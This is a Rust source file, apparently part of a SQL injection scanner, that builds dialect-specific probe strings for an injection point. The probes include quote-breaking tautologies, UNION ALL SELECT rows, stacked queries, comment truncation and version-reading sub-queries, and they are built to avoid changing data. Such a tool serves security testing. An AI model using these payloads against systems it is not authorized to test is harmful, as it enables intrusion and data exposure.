//! Harmless attacks that suit the place of a hole.
//!
//! Most probes *echo* the code's own text: they finish the condition that holds the hole, add to
//! it, and start the condition again. That closes any brackets, fits the column's type, and leaves
//! the rest of the statement and its placeholders as they were. Others *cut* the rest off.

use super::Context;
use super::position::Clause;
use super::scene::Scene;
use super::surroundings::Surroundings;
use crate::sql::{Dialect, Kind, Mode};

/// Families of probes, the plainest first. Each lists spellings of one attack.
pub fn probes(scene: &Scene<'_>) -> Vec<Vec<String>> {
    let writer = Writer {
        scene,
        around: Surroundings::of(scene),
    };
    let mut families = match scene.context {
        Context::Comment => writer.in_comment(),
        Context::NestedSql => writer.in_nested_sql(),
        _ if scene.in_body => vec![writer.condition()],
        Context::Statement => writer.statement(),
        _ => vec![
            writer.condition(),
            writer.in_place(),
            writer.table(),
            writer.union(),
        ],
    };
    families.retain(|family| !family.is_empty());
    // Many drivers run one statement a call, so these are a last resort.
    if scene.context != Context::NestedSql && !scene.in_body {
        let is_utility = writer.around.is_utility();
        if is_utility || families.is_empty() {
            families.extend([writer.stacked(), writer.truncation()]);
        }
    }
    families
}

struct Writer<'a> {
    scene: &'a Scene<'a>,
    around: Surroundings<'a>,
}

impl Writer<'_> {
    /// Makes the condition that holds the hole always true, or in a write, always false.
    fn condition(&self) -> Vec<String> {
        let Some(predicate) = self.around.predicate() else {
            return Vec::new();
        };
        let (scene, honest) = (self.scene, &self.scene.honest);
        let (join, truth) = self.logic();
        let comparison = format!("1={truth}");
        let token = self.around.token();
        let mut probes = Vec::new();
        // With the value last, and brackets that hold conditions only, there is nothing to close.
        let is_last = predicate.end == token.end && self.around.is_compared();
        if let Some(quote) = self.quote().filter(|_| is_last) {
            if token.end == scene.core().end + 1 {
                probes.push(format!(
                    "{honest}{quote} {join} {quote}1{quote}={quote}{truth}"
                ));
            }
        } else if (is_last && token.end == scene.core().end) || scene.context == Context::Condition
        {
            probes.push(format!("{honest} {join} {comparison}"));
        }
        let (before, after) = self.around.sides(&predicate);
        let comparisons = [
            comparison,
            format!("2>{}", 2 * truth - 1),
            format!("1 IN ({truth})"),
        ];
        if scene.context == Context::Clause && honest.is_empty() {
            return Vec::from_iter(comparisons.map(|comparison| format!(" {join} {comparison}")));
        }
        for comparison in &comparisons {
            let added = format!("{honest}{after} {join} {comparison}");
            probes.push(format!("{added} {join} {before}{honest}"));
            probes.extend(self.cut(&added, predicate.end));
            if is_last && self.quote().is_none() {
                probes.push(added);
            }
        }
        if scene.dialect == Dialect::Mysql && join == "OR" {
            probes.extend(self.cut(&format!("{honest}{after}||1"), predicate.end));
        }
        // For a tight limit on length.
        if matches!(scene.dialect, Dialect::Sqlite | Dialect::Mysql) && join == "OR" && is_last {
            probes.push(match self.quote() {
                Some(quote) => format!("{quote}OR{quote}1"),
                None => "1 OR 1".to_owned(),
            });
        } else if let Some(quote) = self.quote().filter(|_| join == "OR" && is_last) {
            probes.push(format!("{quote}OR{quote}{quote}={quote}"));
        }
        probes
    }

    /// Puts a sub-query where the value or the name stands.
    fn in_place(&self) -> Vec<String> {
        let (scene, honest) = (self.scene, &self.scene.honest);
        let secret = self.sub_query();
        let is_whole_token = self.around.token() == scene.core() && !scene.is_in_word;
        if self.around.is_utility() || self.around.predicate().is_some() {
            return Vec::new();
        }
        if self.is_string() {
            return self.in_string();
        }
        let Some(item) = self.around.item() else {
            return Vec::new();
        };
        let (before, after) = self.around.sides(&item);
        let is_whole_item = is_whole_token && before.is_empty() && after.is_empty();
        let limit = (!self.around.is_followed_by("LIMIT") && scene.dialect.has_limit())
            .then(|| self.cut(&format!("{honest}{after} LIMIT 0"), item.end))
            .flatten();
        match (scene.role, self.around.clause()) {
            (Context::Limit, _) if scene.dialect == Dialect::Mysql => {
                let is_count = self.around.is_preceded_by("LIMIT");
                let offset = is_count
                    && !self.around.is_followed_by("OFFSET")
                    && !self.around.is_followed_by(",");
                let probe = offset.then(|| format!("{honest} OFFSET 1"));
                let analysis = format!("{honest} PROCEDURE ANALYSE()");
                Vec::from_iter(probe.or_else(|| self.cut(&analysis, item.end)))
            }
            (Context::Limit, _) => vec![format!("{honest} + (SELECT 1)"), format!("{honest}+1")],
            (Context::Value | Context::Values | Context::Set | Context::InList, _)
                if is_whole_token =>
            {
                vec![
                    self.number(),
                    format!("{honest} + {}", self.number()),
                    format!("{honest}+1"),
                ]
            }
            (_, Clause::Order | Clause::Group) => {
                let mut probes = Vec::new();
                let key = format!("(CASE WHEN {} > 0 THEN 1 ELSE 2 END)", self.number());
                if self.around.clause() == Clause::Order {
                    if scene.role == Context::Direction {
                        probes.push(format!("IS NULL, {key}"));
                    } else if is_whole_token && before.is_empty() {
                        probes.push(key.clone());
                    }
                }
                probes.extend(limit);
                if scene.role == Context::Direction {
                    probes.push(format!("{honest}, {key}"));
                } else {
                    let (before, after) = self.around.sides(&self.around.without_direction(&item));
                    probes.push(format!("{honest}{after} IS NULL, {key}, {before}{honest}"));
                }
                probes
            }
            (Context::Clause, Clause::From) if self.around.is_followed_by("WHERE") => {
                vec![format!("{honest} JOIN (SELECT 1 AS probe) p ON 1=0")]
            }
            (Context::Clause, Clause::From) => vec![format!("{honest} WHERE 1=0")],
            (_, Clause::Select) => {
                let echo = format!("{honest}{after}, {secret}, {before}{honest}");
                Vec::from_iter(
                    is_whole_item
                        .then(|| secret.clone())
                        .into_iter()
                        .chain([echo]),
                )
            }
            (_, Clause::Set) if scene.role == Context::Name => self.guarded_write(item.end),
            _ => Vec::new(),
        }
    }

    /// Joins the result of a sub-query to a string.
    fn in_string(&self) -> Vec<String> {
        let (scene, honest) = (self.scene, &self.scene.honest);
        let token = self.around.token();
        let (open, close) = self.around.delimiters(&token);
        let (secret, number) = (self.sub_query(), self.number());
        let mut probes = Vec::new();
        if let Some(item) = self.around.item().filter(|item| *item != token) {
            let (before, after) = self.around.sides(&item);
            match self.around.clause() {
                Clause::Select => {
                    probes.push(format!("{honest}{after}, {secret}, {before}{honest}"));
                }
                Clause::Order => {
                    let (before, after) = self.around.sides(&self.around.without_direction(&item));
                    probes.push(format!(
                        "{honest}{after} IS NULL, {number}, {before}{honest}"
                    ));
                }
                _ => {}
            }
        }
        let start = match scene.dialect {
            // `||` means `OR` there, and `+` adds numbers.
            Dialect::Mysql => format!("0{close} + {number}"),
            Dialect::SqlServer => format!("{honest}{close} + {secret}"),
            _ => format!("{honest}{close} || {secret}"),
        };
        if probes.is_empty() || scene.context != Context::JsonPath {
            probes.push(match scene.dialect {
                Dialect::Mysql => format!("{start} + {open}0"),
                Dialect::SqlServer => format!("{start} + {open}"),
                _ => format!("{start} || {open}"),
            });
        }
        // An escape that the first quote got past would spoil a second one.
        if self.around.clause() == Clause::Values || self.around.clause() == Clause::Set {
            let rest = self.around.rest_without_strings(token.end);
            probes.push(format!("{start}{rest}{}", self.comment()));
        }
        probes
    }

    /// Reads from somewhere else, or keeps a write from finding its rows.
    fn table(&self) -> Vec<String> {
        let (scene, honest) = (self.scene, &self.scene.honest);
        if scene.role != Context::Table || self.around.is_utility() {
            return Vec::new();
        }
        let name = self.around.qualified_name();
        let (before, after) = self.around.sides(&name);
        if self.around.writes() {
            return self.guarded_write(name.end);
        }
        let mut probes = Vec::new();
        if before.is_empty() && after.is_empty() {
            probes.extend(self.around.derived_table(&self.version(), honest));
        }
        if let Some(head) = self.around.select_head(&name) {
            let (before, after) = self.around.sides(&head);
            probes.push(format!("{honest}{after} UNION ALL {before}{honest}"));
        }
        probes
    }

    /// Finishes a write so that it changes no row, or adds a made-up one, and cuts off the original.
    fn guarded_write(&self, from: usize) -> Vec<String> {
        let honest = &self.scene.honest;
        let (_, after) = self.around.sides(&(self.scene.core().start..from));
        let rest = self.around.guarded_rest(from, &self.number());
        Vec::from_iter(rest.map(|rest| format!("{honest}{after}{rest}{}", self.comment())))
    }

    fn union(&self) -> Vec<String> {
        let Some((end, columns)) = self.around.union_point() else {
            return Vec::new();
        };
        let (_, after) = self.around.sides(&(self.scene.core().start..end));
        // Only `NULL` fits a column of any type.
        let is_loose = matches!(self.scene.dialect, Dialect::Sqlite | Dialect::Mysql);
        let first = if is_loose {
            self.version()
        } else {
            "NULL".to_owned()
        };
        let row = first + &", NULL".repeat(columns - 1) + self.scene.dialect.no_table();
        let union = format!("{}{after} UNION ALL SELECT {row}", self.scene.honest);
        Vec::from_iter(self.cut_at_top(&union, end))
    }

    fn statement(&self) -> Vec<Vec<String>> {
        let (honest, version) = (&self.scene.honest, self.version());
        let no_table = self.scene.dialect.no_table();
        vec![vec![
            if self.scene.clause == Clause::Expression {
                format!("{honest} OR 1=1")
            } else {
                format!("SELECT NULL{no_table} UNION ALL SELECT {version}{no_table}")
            },
            self.sub_query(),
        ]]
    }

    fn in_comment(&self) -> Vec<Vec<String>> {
        let (close, open) = match self.scene.mode {
            Mode::BlockComment { .. } => (" */ ", " /* "),
            _ => ("\n", " -- "),
        };
        let (join, truth) = self.logic();
        let added = match (self.scene.role, self.scene.clause) {
            (Context::Statement, _) => "EXPLAIN".to_owned(),
            (Context::Clause, Clause::Condition) => format!("{join} 1={truth}"),
            (Context::Clause, Clause::From) if !self.around.is_followed_by("WHERE") => {
                "WHERE 1=0".to_owned()
            }
            (Context::Name, Clause::Select) => format!("{},", self.sub_query()),
            (Context::Clause, Clause::Select) => format!(", {}", self.sub_query()),
            (Context::Condition, _) => format!("1={truth} {join}"),
            (Context::Clause, Clause::Limit) => "OFFSET 1".to_owned(),
            (Context::Direction, _) if !self.around.is_followed_by("LIMIT") => "LIMIT 0".to_owned(),
            _ => return Vec::new(),
        };
        let honest = &self.scene.honest;
        vec![vec![format!("{honest}{close}{added}{open}{honest}")]]
    }

    /// The string's own quotes are doubled, and the probe's must be too.
    fn in_nested_sql(&self) -> Vec<Vec<String>> {
        let scene = self.scene;
        let inside = &scene.text[self.around.token().start..scene.core().start];
        let writes = ["DELETE", "UPDATE"]
            .iter()
            .any(|verb| inside.to_uppercase().contains(verb));
        let (join, truth) = if writes { ("AND", 0) } else { ("OR", 1) };
        let honest = &scene.honest;
        vec![if inside.ends_with("''") {
            vec![
                format!("{honest}'' {join} ''1''=''{truth}"),
                format!("{honest}' {join} '1'='{truth}"),
            ]
        } else {
            vec![format!("1 {join} 1={truth}")]
        }]
    }

    fn stacked(&self) -> Vec<String> {
        if !self.scene.dialect.stacks_statements() || self.around.has_placeholders() {
            return Vec::new();
        }
        let end = self.around.statement_end();
        let (_, after) = self.around.sides(&(self.scene.core().start..end));
        let stacked = format!("{}{after}; SELECT {}", self.scene.honest, self.version());
        Vec::from_iter(self.cut_at_top(&stacked, end))
    }

    /// What remains where a driver runs one statement: options of the sender's own.
    fn truncation(&self) -> Vec<String> {
        let end = self.around.token().end;
        let (_, after) = self.around.sides(&(self.scene.core().start..end));
        let Some(option) = self.around.utility_option(&self.version()) else {
            return Vec::new();
        };
        Vec::from_iter(self.cut(&format!("{}{after}{option}", self.scene.honest), end))
    }

    /// Ends a probe that has written the text up to `end`: closes brackets, and hides the rest.
    fn cut(&self, probe: &str, end: usize) -> Option<String> {
        let brackets = self.around.closing_brackets(end)?;
        self.cut_at_top(&format!("{probe}{brackets}"), end)
    }

    fn cut_at_top(&self, probe: &str, end: usize) -> Option<String> {
        let scene = self.scene;
        let hidden = scene.text[scene.core().end..].trim_end();
        let stops_write = self.around.writes() && !probe.contains("1=0") && end < scene.text.len();
        if hidden.is_empty() {
            return Some(probe.to_owned());
        }
        // A library goes on after a fragment, and a comment ends with its line.
        (!self.around.is_fragment() && !hidden.contains('\n') && !stops_write)
            .then(|| format!("{probe}{}", self.comment()))
    }

    /// MySQL wants a space after the dashes, and the value after it passes a check on the suffix.
    fn comment(&self) -> String {
        match self.scene.dialect {
            _ if !self.scene.steps.is_empty() && self.scene.honest.len() > 2 => {
                format!(" -- {}", self.scene.honest)
            }
            Dialect::Mysql => " #".to_owned(),
            _ => " --".to_owned(),
        }
    }

    /// A tautology would make a `DELETE` or an `UPDATE` touch every row.
    fn logic(&self) -> (&'static str, i32) {
        if self.around.writes() {
            ("AND", 0)
        } else {
            ("OR", 1)
        }
    }

    fn quote(&self) -> Option<char> {
        match self.scene.mode {
            Mode::Quoted(quote) if self.is_string() => Some(quote.close),
            _ => None,
        }
    }

    fn is_string(&self) -> bool {
        let is_value =
            self.scene.role.is_bare_value() && self.scene.dialect.has_double_quoted_strings();
        match self.around.kind() {
            Some(Kind::String) => true,
            Some(Kind::QuotedName) => is_value,
            _ => false,
        }
    }

    fn version(&self) -> String {
        self.scene.dialect.version_expression().to_owned()
    }

    fn sub_query(&self) -> String {
        format!(
            "(SELECT {}{})",
            self.version(),
            self.scene.dialect.no_table()
        )
    }

    /// A sub-query whose result fits a column of numbers or of text.
    fn number(&self) -> String {
        let length = match self.scene.dialect {
            Dialect::SqlServer => "len",
            _ => "length",
        };
        format!(
            "(SELECT {length}({}){})",
            self.version(),
            self.scene.dialect.no_table()
        )
    }
}
